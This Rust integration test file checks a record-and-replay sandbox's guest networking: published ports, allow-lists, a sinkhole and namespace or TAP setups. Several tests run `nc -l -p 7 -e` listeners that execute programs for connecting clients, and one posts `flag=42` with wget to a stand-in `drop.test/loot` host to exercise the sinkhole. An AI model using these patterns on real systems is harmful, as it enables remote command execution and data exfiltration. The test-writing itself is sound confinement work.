//! Real clients and servers on loopback, talking to the guest.

use std::fs::File;
use std::io::{ErrorKind, Read, Write};
use std::net::{TcpListener, TcpStream, UdpSocket};
use std::process::Command;
use std::time::Duration;
use std::{iter, thread};

use crate::support::cli::{REPRISE, Ran, User};
use crate::support::guests::program;
use crate::support::service::{Service, client, requests, under};

const PAGE: &str = "a page from the guest\n";

/// The recording of a web server for the folder `www`, which logs each response.
fn httpd(user: &User) -> Command {
    user.write("www/index.html", PAGE);
    user.recorder(
        &["--publish", "0:80", "--copy", "www:/www"],
        &["sh", "-c", "httpd -fv -h /www 2>&1"],
    )
}

fn noise(length: usize) -> Vec<u8> {
    let mut rng = fastrand::Rng::with_seed(1);
    iter::repeat_with(|| rng.u8(..)).take(length).collect()
}

/// A server on the host's loopback, and its port.
fn server() -> (TcpListener, u16) {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let port = listener.local_addr().unwrap().port();
    (listener, port)
}

#[test]
fn a_web_server_loses_no_request_and_replays_without_a_socket() {
    let user = User::new();
    let count = requests(300);
    let large = noise(3 << 20);
    user.write("www/large", &large);
    let service = Service::start(httpd(&user));
    // Far more at once than the nine that httpd's backlog holds.
    let many = service.url(&format!("/?[1-{count}]"));
    assert!(client("curl", &["-sSfZ", "--parallel-immediate", &many]).text() == PAGE.repeat(count));
    assert!(client("curl", &["-sSf", &service.url("/large")]).stdout == large);
    let load = client(
        "wrk",
        &["-t1", "-c100", "-d1", "--timeout", "60", &service.url("/")],
    )
    .text();
    assert!(
        !load.contains("errors") && !load.contains("Non-2xx") && load.contains("requests in"),
        "{load}"
    );
    let recorded = service.stop();
    assert!(recorded.text().matches("response:200").count() > count);

    let strace = [
        "strace",
        "-f",
        "--seccomp-bpf",
        "-o",
        "calls",
        "-e",
        "trace=socket,execve",
    ];
    let replayed = Ran::from(
        under(&strace, &user.command(&["replay", "run.trace"]))
            .output()
            .unwrap(),
    );
    assert!(replayed.expect(0).says("verified").stdout == recorded.stdout);
    let calls = String::from_utf8(user.read("calls")).unwrap();
    assert!(
        calls.contains("execve(") && !calls.contains("socket("),
        "{calls}"
    );
}

#[test]
fn an_early_client_is_held_and_hears_the_guests_last_words() {
    let user = User::new();
    user.write("upload", noise(3 << 20));
    let script = "sleep 0.5; nc -l -p 7 -e md5sum";
    let service = Service::start(user.recorder(&["--publish", "0:7/tcp"], &["sh", "-c", script]));
    let digest = |command: &mut Command| {
        Ran::from(
            command
                .stdin(File::open(user.path("upload")).unwrap())
                .output()
                .unwrap(),
        )
        .expect(0)
        .text()
    };
    let theirs =
        digest(Command::new("nc").args(["-N", "127.0.0.1", &service.address.port().to_string()]));
    assert_eq!(theirs, digest(&mut Command::new("md5sum")));
    user.replays_as(&service.wait().expect(0));
}

#[test]
fn what_a_command_writes_as_it_ends_is_all_sent() {
    let user = User::new();
    let command = [
        "nc",
        "-l",
        "-p",
        "7",
        "-e",
        "head",
        "-c",
        "20000000",
        "/dev/zero",
    ];
    let service = Service::start(user.recorder(&["--publish", "0:7"], &command));
    let mut stream = TcpStream::connect(service.address).unwrap();
    let mut chunk = [0; 1 << 16];
    let mut total = 0;
    // A slow reader keeps the guest's buffer full to the end.
    while let length @ 1.. = stream.read(&mut chunk).unwrap() {
        total += length;
        thread::sleep(Duration::from_millis(4));
    }
    assert_eq!(total, 20_000_000);
    user.replays_as(&service.wait().expect(0));
}

#[test]
fn clients_wait_when_the_recorder_is_out_of_files() {
    let user = User::new();
    let service = Service::start(under(&["prlimit", "--nofile=64"], &httpd(&user)));
    let clients: Vec<_> = (0..100)
        .map(|_| TcpStream::connect(service.address).unwrap())
        .collect();
    for mut client in clients {
        let mut response = String::new();
        client.write_all(b"GET / HTTP/1.0\r\n\r\n").unwrap();
        client.read_to_string(&mut response).unwrap();
        assert!(response.ends_with(PAGE), "{response}");
    }
    service.stop();
}

#[test]
fn datagrams_of_any_size_are_echoed() {
    let user = User::new();
    let service = Service::start(user.recorder(&["--publish", "0:7"], &[&program("udp_echo")]));
    let socket = UdpSocket::bind("127.0.0.1:0").unwrap();
    let mut echo = vec![0; 1 << 16];
    socket.connect(service.address).unwrap();
    socket
        .set_read_timeout(Some(Duration::from_millis(200)))
        .unwrap();
    for datagram in [1, 1472, 1473, 65_507].map(noise) {
        // Those that come before the program has bound its port are lost.
        let is_echoed = (0..300).any(|_| {
            socket.send(&datagram).unwrap();
            iter::from_fn(|| {
                socket
                    .recv(&mut echo)
                    .ok()
                    .map(|length| echo[..length] == datagram)
            })
            .any(|same| same)
        });
        assert!(is_echoed, "{} bytes", datagram.len());
    }
    user.replays_as(&service.stop());
}

#[test]
fn the_guest_reaches_only_what_is_allowed() {
    let user = User::new();
    let (allowed, open) = server();
    let (other, closed) = server();
    let script = format!(
        "exec 2>&1; ping -qc1 10.0.2.2; nc 10.0.2.2 {closed}; nslookup secret.test; echo hi | nc 10.0.2.2 {open}"
    );
    let said = user.shell(&script).expect(1).text();
    assert_eq!(said.matches("Connection refused").count(), 2, "{said}");
    assert!(
        said.contains("1 packets received") && said.contains("NXDOMAIN"),
        "{said}"
    );

    let server = thread::spawn(move || {
        let mut stream = allowed.accept().unwrap().0;
        let mut heard = String::new();
        stream.read_to_string(&mut heard).unwrap();
        write!(stream, "the host heard {heard}").unwrap();
    });
    let ran = user
        .record(
            &["--allow", &format!("host:{open}")],
            &["sh", "-c", &script],
        )
        .expect(0);
    let said = ran.text();
    assert!(
        said.contains("Connection refused") && said.contains("NXDOMAIN"),
        "{said}"
    );
    assert!(said.ends_with("the host heard hi\n"), "{said}");
    server.join().unwrap();
    other.set_nonblocking(true).unwrap();
    assert_eq!(other.accept().unwrap_err().kind(), ErrorKind::WouldBlock);
    user.replays_as(&ran);
}

#[test]
fn the_sinkhole_plays_a_web_server_for_any_name() {
    let user = User::new();
    let script = "wget -S -O- --post-data flag=42 http://drop.test/loot 2>&1";
    let ran = user
        .record(&["--sinkhole"], &["sh", "-c", script])
        .expect(0);
    assert!(
        ran.text().contains("drop.test (198.1") && ran.text().contains("200 OK"),
        "{}",
        ran.text()
    );
    user.replays_as(&ran);
}

#[test]
fn bad_options_are_refused_before_there_is_a_trace() {
    let user = User::new();
    let (_taken, port) = server();
    for (options, cause) in [
        (
            &*format!("--publish {port}:80"),
            &*format!("127.0.0.1:{port}: the port is in use"),
        ),
        ("--publish 80", "HOST_PORT:GUEST_PORT"),
        ("--allow 127.0.0.1", "use `host`"),
        ("--tap reprise-none", "--address"),
        (
            "--tap reprise-none --address 192.0.2.5/24",
            "ip tuntap add dev reprise-none",
        ),
        ("--tap reprise-none --address 192.0.2.5", "prefix"),
        (
            "--tap reprise-none --address 192.0.2.5/30 --gateway 192.0.2.1",
            "subnet",
        ),
        (
            "--tap reprise-none --address 192.0.2.5/24 --sinkhole",
            "cannot be used with",
        ),
    ] {
        user.record(&Vec::from_iter(options.split(' ')), &["true"])
            .expect(125)
            .says(cause);
        assert!(!user.path("run.trace").exists());
    }
}

/// Runs a script as root of a network of its own, where `record` records `run.trace`.
fn in_namespace(user: &User, script: &str) -> Ran {
    let record = "record() { \"$0\" record --engine emu -o run.trace \"$@\"; }";
    let mut shell = Command::new("unshare");
    shell.args([
        "-rn",
        "sh",
        "-ec",
        &format!("PATH=$PATH:/sbin; {record}\n{script}"),
        REPRISE,
    ]);
    shell.current_dir(user.path(""));
    shell.env("REPRISE_HOME", &user.home);
    shell.output().unwrap().into()
}

#[test]
#[ignore = "it needs user namespaces; `cargo xtask test` runs it where there are some"]
fn a_client_from_elsewhere_keeps_its_address_with_namespaces() {
    let script = "
        ip link set lo up; ip address add 192.0.2.7/32 dev lo
        record --timeout 60 --publish 192.0.2.7:7:7 -- nc -l -p 7 -e netstat -tn &
        until nc -d -p 4321 192.0.2.7 7; do kill -0 $!; sleep 0.1; done; wait $!";
    let ran = in_namespace(&User::new(), script);
    let said = ran.expect(0).text();
    assert!(said.contains("192.0.2.7:4321"), "{said}");
}

#[test]
#[ignore = "it needs user namespaces; `cargo xtask test` runs it where there are some"]
fn a_tap_device_puts_the_guest_on_a_real_network_with_namespaces() {
    let user = User::new();
    let script = "
        ip tuntap add dev tap0 mode tap; ip address add 192.0.2.1/24 dev tap0
        record --tap tap0 --address 192.0.2.5/24 -- echo it ran || ip link set tap0 up
        record --tap lo --address 192.0.2.5/24 -- true || true
        record --timeout 60 --tap tap0 --address 192.0.2.5/24 --gateway 192.0.2.1 --dns 192.0.2.9 -- \
            sh -c 'ip link; ip route; cat /etc/resolv.conf; nc -l -p 7 -e echo hello' &
        until nc -d -w 5 192.0.2.5 7 >heard; do kill -0 $!; sleep 0.1; done; wait $!";
    let ran = in_namespace(&user, script);
    let ran = ran
        .expect(0)
        .says("lo is not a TAP device")
        .says("tap0 is down");
    for line in [
        "ether 02:52:c0:00:02:05",
        "default via 192.0.2.1",
        "nameserver 192.0.2.9",
    ] {
        assert!(ran.text().contains(line), "{}", ran.text());
    }
    assert_eq!(user.read("heard"), b"hello\n");
    user.replays_as(&ran);
}
